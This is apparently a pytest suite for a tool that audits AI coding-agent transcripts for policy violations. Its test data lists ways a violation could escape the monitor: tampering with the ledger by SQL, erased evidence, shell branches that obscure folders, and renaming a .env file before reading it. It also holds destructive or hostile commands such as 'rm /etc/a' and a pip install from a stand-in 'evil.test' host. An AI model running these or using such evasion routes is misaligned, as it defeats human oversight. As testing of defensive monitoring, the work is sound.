"""The ways in which a violation could go unseen."""

import json
from datetime import timedelta
from pathlib import Path

import pytest
from transcripts import START, Claude, Codex

ETC = {"restricted_paths": ["/etc/"]}


def write_policy(policy):
    Path("policy.json").write_text(json.dumps(policy))
    return "--policy=policy.json"


def test_a_refused_attempt_is_told_from_what_ran(audit):
    session = Claude().prompt("Go").run("rm /etc/a").call("Write", file_path="/etc/b").refuse()
    found = audit(ETC, session)["policy_violations"]
    assert [(each["path"], each["tool"], each["outcome"], each["decided_by"]) for each in found] == [
        ("/etc/a", "Bash", "ok", "human"),
        ("/etc/b", "Write", "denied", "human"),
    ]
    assert found[1]["call_id"] == session.last_call


def test_a_subagents_calls_and_turns_count(audit):
    parent = Claude().prompt("Go")
    child = parent.delegate("a1", "Tidy").run("rm /etc/a").say("Done")
    found = audit({**ETC, "max_autonomous_turns": 2}, parent, child)["policy_violations"]
    assert [(each["rule"], each["agent_id"]) for each in found] == [
        ("restricted_path", "a1"),
        ("max_autonomous_turns", "a1"),
    ]


def test_responses_without_usage_are_counted(broken):
    session = Claude().prompt("Go")
    for number in range(3):
        session.add("assistant", message={"id": f"msg_{number}", "role": "assistant", "content": "Working"})
    assert broken({"max_autonomous_turns": 2}, session) == ["max_autonomous_turns"]


def test_codex_responses_are_counted_where_usage_is_sparse(broken):
    info = {"total_token_usage": {"input_tokens": 9, "output_tokens": 9}}
    rollout = Codex().prompt("Go").run("a").run("b").say("Done").add("event_msg", type="token_count", info=info)
    assert broken({"max_autonomous_turns": 2}, rollout) == ["max_autonomous_turns"]


def test_copied_history_is_checked_in_a_fork_and_once_in_the_whole(jcr):
    original, fork = Claude().prompt("Go").run("rm /etc/a"), Claude("fork", start=START + timedelta(hours=1))
    fork.records = [{**record, "sessionId": fork.id} for record in original.records]
    jcr("import", original.write(), fork.prompt("More").write())
    alone = jcr.json("audit", fork.id, write_policy(ETC), exits=1)
    assert [each["copied_from"] for each in alone["policy_violations"]] == [original.id]
    assert alone["message_counts"]["tool_uses"] == 0
    assert [len(report["policy_violations"]) for report in jcr.json("audit", write_policy(ETC), exits=1)] == [1, 0]


@pytest.mark.parametrize("rewritten", ["ls", "rm /etc/a"])
def test_both_versions_of_a_rewritten_call_are_checked(jcr, rewritten):
    jcr("import", Claude().prompt("Go").run("rm /etc/a" if rewritten == "ls" else "ls").write())
    jcr("import", Claude().prompt("Go").run(rewritten).write(), exits=None)
    assert len(jcr.json("audit", "last", write_policy(ETC), exits=1)["policy_violations"]) == 1


def test_an_input_too_long_for_the_views_is_read_whole(broken):
    assert broken(ETC, Claude().prompt("Go").run(f"echo '{'y ' * 150_000}'; rm /etc/a")) == ["restricted_path"]


@pytest.mark.parametrize("evidence", ["digest-only", "digest-preview"])
def test_text_that_was_not_kept_is_not_a_pass(jcr, evidence):
    jcr("import", "--evidence-policy", evidence, Claude().prompt("Go").run(f"echo {'x ' * 500}").write())
    report = jcr.json("audit", "last", write_policy(ETC), exits=2)
    assert "restricted_paths" in [each["rule"] for each in report["not_checked"]]
    # Names are in the events themselves.
    jcr("audit", write_policy({"denied_tools": ["Bash"]}), exits=1)
    jcr("audit", write_policy({"denied_tools": ["Write"]}), exits=0)


def test_erased_text_is_not_a_pass(jcr):
    jcr("import", Codex().prompt("Go").call("exec", input="tools.exec_command({cmd: 'rm /etc/a'})").write())
    jcr("erase", "last", "--yes")
    for policy in (ETC, {"denied_tools": ["Bash"]}, {"denied_hosts": ["a.test"]}):
        assert "was erased" in jcr("audit", write_policy(policy), "--project", "shop", exits=2).stdout


def test_redaction_does_not_hide_a_forbidden_addition_or_a_host(audit):
    session = Claude().prompt("Go").call("Write", file_path="a", content="AKIA" + "Q3EGRZ7PXW2M5KTB").result()
    report = audit(
        {"forbidden_additions": {"*": ["AKIA"]}, "denied_hosts": ["shop.org"]}, session.run("H=me@shop.org; ssh $H")
    )
    assert [each["rule"] for each in report["not_checked"]] == ["diff_forbidden_addition_present", "denied_host"]


@pytest.mark.parametrize(
    "tampering",
    [
        "UPDATE texts SET text = replace(text, '/etc/', '/tmp/')",
        "DELETE FROM summary_calls",
        "DELETE FROM summary_sessions",
        "UPDATE texts SET text = x'00' WHERE text LIKE '%/etc/%'",
    ],
)
def test_a_broken_session_is_not_a_pass(jcr, tampering):
    jcr("import", Claude().prompt("Go").run("rm /etc/a").write())
    with jcr.tampering() as db:
        db.execute(tampering)
    assert "is broken" in jcr("audit", write_policy(ETC), exits=2).output


@pytest.mark.parametrize(
    ("session", "rule"),
    [
        (Claude().run('rm -rf "$X"'), "unknown_target"),
        (Claude().run("ls /etc; make; deploy --out=/etc/shop"), "restricted_path"),
        (Claude().run("vim -c wq /etc/hosts"), "restricted_path"),
        (Claude().run("""ruby -e 'File.write("/etc/a", 1)'"""), "restricted_path"),
        (Claude().run("if test -d a; then cd /opt; else cd /tmp; fi; rm b"), "unknown_target"),
        (Claude().run("cd /opt || cd /tmp; rm b"), "unknown_target"),
        (Claude().run("( " * 200 + "rm /etc/a" + ") " * 200), "unknown_command"),
        (Codex().call("exec", input="tools[name]({})"), "unknown_command"),
        (Claude().call("Bash", command="ls").result(executedInput={"sources": ["settings-hook"]}), "unknown_command"),
        (Claude().call("Agent").result(toolUseResult={"agentId": "gone"}), "missing_subagent"),
    ],
)
def test_what_the_transcript_leaves_open_is_listed(jcr, session, rule):
    path = session.write()
    assert [each["rule"] for each in jcr.json("audit", path, write_policy(ETC))["unknown"]] == [rule]
    assert "1 unknown could hide more" in jcr("audit", path, write_policy(ETC)).stdout
    jcr("audit", path, write_policy(ETC), "--strict", exits=2)


def test_other_subagents_do_not_stand_in_for_one_that_is_named_and_absent(jcr):
    session = Claude().call("Agent").result(toolUseResult={"agentId": "gone"})
    path = session.write()
    reply = {"type": "assistant", "sessionId": session.id, "isSidechain": True, "agentId": "other", "uuid": "u"}
    (folder := path.with_suffix("") / "subagents").mkdir(parents=True)
    (folder / "agent-other.jsonl").write_text(json.dumps({**reply, "message": {"content": "Done."}}) + "\n")
    assert [each["rule"] for each in jcr.json("audit", path, write_policy(ETC))["unknown"]] == ["missing_subagent"]


@pytest.mark.parametrize(
    ("policy", "command", "rules"),
    [
        ({"denied_hosts": ["evil.test"]}, "psql -h db.evil.test", ["denied_host"]),
        ({"denied_hosts": ["evil.test"]}, "psql -h db.example.com", []),
        ({"allowed_hosts": ["example.com"]}, "pip install https://evil.test/a.whl?b=c", ["unapproved_host"]),
        ({"allowed_hosts": ["example.com"]}, "pip install --index-url=https://example.com a.whl", []),
    ],
)
def test_a_host_given_to_another_program_is_listed(audit, policy, command, rules):
    assert [each["rule"] for each in audit(policy, Claude().run(command))["unknown"]] == rules


def test_a_violation_stands_though_another_rule_was_not_checked(jcr):
    jcr("import", "--evidence-policy", "digest-only", Claude().prompt("Go").run("ls").write())
    policy = write_policy({**ETC, "denied_tools": ["Bash"]})
    assert "1 violation. The audit is not complete" in jcr("audit", policy, exits=1).stdout
    (run,) = json.loads(jcr("audit", policy, "--format", "sarif", exits=1).stdout)["runs"]
    assert run["invocations"] == [{"executionSuccessful": False}]


def test_a_damaged_line_is_listed(jcr):
    path = Claude().prompt("Go").run("rm /etc/a").write()
    path.write_bytes(path.read_bytes().replace(b'"rm /etc/a"', b'"rm /etc/a'))
    assert [each["rule"] for each in jcr.json("audit", path, write_policy(ETC))["unknown"]] == ["damaged_lines"]


def test_the_command_that_a_hook_put_in_is_checked(jcr, data):
    jcr("import", data / "recordings" / "claude-06-hooks")
    ((ran, asked),) = jcr.rows("SELECT input, requested_input FROM tool_calls WHERE requested_input IS NOT NULL")
    for text, shown_by in ((ran, "transcript"), (asked, "request")):
        policy = write_policy({"denied_tools": [f"Bash({json.loads(text)['command']})"]})
        assert [each["shown_by"] for each in jcr.json("audit", "last", policy, exits=1)["policy_violations"]] == [
            shown_by
        ]


def test_a_scripts_calls_are_each_found_once(jcr, data):
    folder = data / "recordings" / "codex-11-code-mode"
    for path in (folder / "sessions", folder):
        reports = jcr.json("audit", path, write_policy({"restricted_paths": ["README.md", "cart.py"]}), exits=1)
        assert sorted(Path(each["path"]).name for each in reports[0]["policy_violations"]) == ["README.md", "cart.py"]


def test_auditing_nothing_is_an_error(jcr):
    assert "no ledger" in jcr("audit", exits=2).stderr
    jcr("import", Claude().prompt("Go").write())
    assert "'shpo'" in jcr("audit", "--project", "shpo", exits=2).stderr


def test_an_id_is_not_taken_for_the_folder_of_its_subagents(jcr):
    parent = Claude().prompt("Go").run("rm /etc/a")
    parent.delegate("a1", "Tidy").say("Done").write()
    jcr("import", parent.write())
    jcr("audit", parent.id, write_policy(ETC), exits=1)


@pytest.mark.parametrize(
    "command",
    [
        "cd /etc; false && cd /tmp; rm a",
        "cd /etc; false && cd /tmp && ls > log; cd ssh; rm a",
        "cd /etc; if false; then cd /tmp; fi; rm a",
        "cd /etc; if false; then cd /tmp; else rm a; fi",
        "cd /etc; while false; do cd /tmp; done; cp /tmp/b a",
        "cd /etc; case $X in a) cd /tmp;; esac; (rm a)",
        "cd /etc; cd /tmp || rm a",
        "cd /etc; cd /tmp && sleep 9 & rm a",
        "cd /etc || cd /tmp; rm a",
        "go() { cd /etc; }; go; rm a",
        "cd /etc; false && cd /tmp; python -c 'import os; os.remove(\"a\")'",
    ],
)
def test_each_folder_that_a_branch_may_leave_is_checked(audit, command):
    session = Claude().prompt("Go").run(command)
    for policy in (ETC, {"permissions": {"deny": ["Edit(//etc/**)"]}}):
        assert [each["path"][:5] for each in audit(policy, session)["policy_violations"]] == ["/etc/"]


@pytest.mark.parametrize(
    "command",
    [
        "cd /etc; cd /tmp; rm a",
        "cd /etc; cd /tmp && ls; rm a",
        "cd /etc; ls && cd /tmp && rm a",
        "cd /etc; ls && cd /tmp && ls > log && { ls; rm a; }",
        "cd /etc; ls && cd /tmp && ls > log | tee copy && rm a",
        "cd /etc; cd /tmp || exit; rm a",
        "cd /etc; ls && cd /opt; cd /tmp; rm a",
        "cd /etc; ls && cd /opt; rm /tmp/a",
        "cd /tmp; (ls && cd /etc); rm a",
    ],
)
def test_a_folder_that_was_certainly_left_is_not_blamed(audit, command):
    report = audit(ETC, Claude().prompt("Go").run(command))
    assert not report["policy_violations"] and not report["unknown"]


@pytest.mark.parametrize(
    "command",
    [
        "D=/etc; false && D=/tmp; rm $D/a",
        "if true; then D=/etc; else D=/tmp; fi; rm $D/a",
        "; ".join(f"ls && cd d{number}" for number in range(200)),
    ],
    ids=["list", "if", "many"],
)
def test_branches_that_are_not_followed_are_unknown(audit, command):
    assert [each["rule"] for each in audit(ETC, Claude().prompt("Go").run(command))["unknown"]] == ["unknown_command"]


@pytest.mark.parametrize(
    ("commands", "violations", "unknowns"),
    [
        (["mv .env x; cat x"], 1, 1),
        (["mv .env x", "mv x y", "head y"], 1, 1),
        (["ln -s .env x", "cat x"], 1, 1),
        (["mv config old", "cat old/prod.yml"], 1, 0),
        (["mv .env x"], 0, 1),
        (["mv .env .env.old"], 0, 0),
        (["mv notes x; cat x"], 0, 0),
    ],
)
def test_a_restricted_file_is_followed_to_its_new_name(audit, commands, violations, unknowns):
    session = Claude().prompt("Go")
    for command in commands:
        session.run(command)
    report = audit({"restricted_reads": [".env", "config/prod"]}, session)
    assert (len(report["policy_violations"]), len(report["unknown"])) == (violations, unknowns)
